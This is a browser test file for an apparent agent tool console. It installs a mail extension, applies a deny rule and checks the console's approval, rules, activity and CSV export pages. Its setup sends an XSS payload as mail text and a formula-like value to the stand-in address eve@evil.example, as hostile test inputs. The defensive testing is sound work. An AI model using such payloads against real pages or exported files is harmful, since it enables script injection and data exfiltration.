import { readFileSync } from "node:fs";
import { beforeAll, expect, test } from "vitest";
import { USER } from "../../test/cli/home.js";
import { button, inspect, sees, visit } from "../../test/console/browser.js";
import { startWorld, type World } from "../../test/console/world.js";

const POST = `schema_version = "mortise.extension.v1"
id = "post"
name = "Post"
version = "1.0.0"
description = "Mail."

[[tools]]
id = "post.read"
description = "Reads the inbox."
effects = ["network"]
default_permission = "allow"
http = { method = "GET", url = "https://api.tides.example/inbox" }

[[tools]]
id = "post.send"
description = "Sends a mail."
effects = ["network", "external_write"]
default_permission = "allow"
destinations = ["{to}"]
input.to = { type = "string" }
input.text = { type = "string", optional = true }
http = { method = "POST", url = "https://api.tides.example/send" }
`;

let world: World;
const call = (tool: string, input: object = {}): Promise<unknown> =>
  world.host.tools.call({ user: USER, tool, input, client: "laptop", session: "morning" });

beforeAll(async () => {
  world = await startWorld();
  const { host } = world;
  const files = new Map([["manifest.toml", POST]]);
  await host.extensions.install({ files, from: "test" }, { consent: () => true });
  const when = 'destinations.exists(d, d.endsWith("@rival.example"))';
  await host.policy.set({
    rules: [{ name: "No mail to rivals", tools: ["post.send"], when, then: "deny" }],
  });
  await call("post.read");
  await call("post.send", { to: "boss@rival.example", text: "<img src=x onerror=alert(1)>" });
  await call("post.send", { to: "eve@evil.example", text: "=The plans" });
});

test("the inbox says what was read and what is new, and Always can be taken back", async () => {
  const { page, host } = world;
  await visit(page, "inbox");
  await sees(page, "outside content from post.read. New destination: eve@evil.example.");
  await inspect(page, "guard");
  await button(page, "Always allow").click();
  await expect.poll(() => host.approvals.list()).toEqual([]);

  await visit(page, "rules");
  const forget = button(page, "Forget eve@evil.example for post");
  await forget.waitFor();
  await inspect(page, "rules");
  await forget.click();
  await expect.poll(() => host.policy.destinations(USER)).toEqual([]);
});

test("the Rules page counts each rule's calls, leads to them, and explains a call", async () => {
  const { page } = world;
  await visit(page, "rules");
  await page.getByLabel("Tool", { exact: true }).fill("post.send");
  await page.getByLabel("Input").fill('{"to": "a@rival.example"}');
  await button(page, "Explain").click();
  await sees(page.getByRole("status"), /It would be refused.*No mail to rivals/);
  await page.getByLabel("Input").fill("{");
  await button(page, "Explain").click();
  await sees(page.getByRole("alert"), "The input is not JSON.");
  expect(await page.getByText("It would be refused").count()).toBe(0);

  await page.getByRole("link", { name: "1 call" }).click();
  const entries = page.getByRole("list", { name: "Entries" }).getByRole("listitem");
  await expect
    .poll(() => entries.allTextContents())
    .toEqual([expect.stringContaining("boss@rival.example")]);
});

test("Activity's chart follows a search and can be pressed, and the entries export", async () => {
  const { page } = world;
  await visit(page, "activity");
  const chart = page.getByRole("figure", { name: "Calls over time" });
  const entries = page.getByRole("list", { name: "Entries" }).getByRole("listitem");
  await page.getByLabel("Search inputs").fill("THE PLANS");
  await expect.poll(() => chart.getByRole("definition").allTextContents()).toEqual(["0", "1", "0"]);
  await page.getByLabel("Only refused").check();
  await chart.getByRole("button").click();
  await button(page, /Only the bar at/).waitFor();
  await expect.poll(() => entries.count()).toBe(1);
  await entries.getByText("post.send").first().click();
  await inspect(page, "activity-entry");

  const downloading = page.waitForEvent("download");
  await button(page, "Export CSV").click();
  const lines = readFileSync(await (await downloading).path(), "utf8")
    .trimEnd()
    .split("\r\n");
  expect(lines).toEqual([
    expect.stringContaining("id,at,user"),
    expect.stringContaining("eve@evil.example"),
  ]);

  await page.getByRole("radio", { name: "Dates" }).check();
  await expect.poll(() => entries.count()).toBe(1);
  await inspect(page, "activity-dates");
  await page.getByLabel("From", { exact: true }).fill("2020-01-01");
  await page.getByLabel("To", { exact: true }).fill("2020-01-02");
  await sees(page, "Nothing matches");
});

test("a session is told as a timeline in sentences", async () => {
  const { page, faults } = world;
  await visit(page, "activity/session/morning");
  const items = page.getByRole("list", { name: "Timeline" }).getByRole("listitem");
  await expect
    .poll(() => items.locator("p").allTextContents())
    .toEqual([
      expect.stringContaining("owner's agent called post.read. It ran"),
      expect.stringMatching(/for boss@rival.example\. It was refused.*No mail to rivals/),
      expect.stringContaining("for eve@evil.example. It waited for approval."),
      expect.stringContaining('owner approved post.send with "always".'),
    ]);
  await inspect(page, "session");
  expect(faults).toEqual([]);
});
